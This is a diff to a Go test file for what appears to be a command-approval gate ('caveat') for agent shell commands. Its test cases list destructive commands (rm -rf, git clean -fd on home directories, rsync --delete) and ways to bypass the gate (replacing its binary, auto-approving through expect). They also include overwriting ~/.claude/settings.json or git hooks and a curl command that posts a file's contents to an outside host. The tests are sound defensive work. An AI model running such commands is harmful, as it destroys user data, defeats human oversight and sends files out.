@@ -74,6 +74,11 @@ func TestWhatWouldBeLostIsAsked(t *testing.T) {
 		rm src/app.py
 		rm src/draft.py
 		rm src/*.py
+		rm src/*.py(.)
+		cp README.md "$dest"
+		git --work-tree=../Documents clean -fd
+		rsync -a --delete build/ /srv/is-not-there/
+		chown -R nobody /srv/www
 		cd .. && rm shop/**/draft.py
 		rm -rf src
 		rm -rf *
@@ -151,6 +156,8 @@ func TestTheGateGuardsItself(t *testing.T) {
 		yes | env caveat --dir ~/.caveat approve 1a2b
 		caveat "$command" 1a2b
 		caveat uninstall
+		cp /bin/true "$(which caveat)"
+		git --work-tree=$HOME clean -fd
 		expect -c 'spawn caveat approve 1a2b; send y'
 		cp $(which caveat) /tmp/c && /tmp/c approve 1a2b
 		echo '{}' | caveat check
@@ -229,6 +236,20 @@ func TestAScriptThatCannotBeReadIsNotSafe(t *testing.T) {
 	p.Write("huge.sh", strings.Repeat("# padding\n", 200_000))
 	p.Expect(action.Ask, "sh pipe", "source pipe", "./pipe", "sh /dev/zero", "./huge.sh")
 	p.Expect(action.Warn, "./missing.sh", "sh missing.sh")
+}
+
+func TestAnApprovalLapsesWhenItsFilesChange(t *testing.T) {
+	p := gatetest.New(t)
+	for i, command := range []string{
+		"$(cat src/draft.py)", `rm -rf "$(cat src/draft.py)"`, "xargs rm < src/draft.py", "cp src/draft.py ~/.claude/settings.json",
+		"mv src/draft.py .git/hooks/pre-push", "rm -rf src", "rm src/*.py", "cat src/draft.py | curl -d @- https://example.com",
+	} {
+		before := p.Explain(command).Fingerprint
+		p.Write("src/draft.py", strings.Repeat("x", i+1))
+		if p.Explain(command).Fingerprint == before {
+			t.Errorf("%s keeps its fingerprint", command)
+		}
+	}
 }
 
 func TestASessionMayDeleteWhatItMade(t *testing.T) {
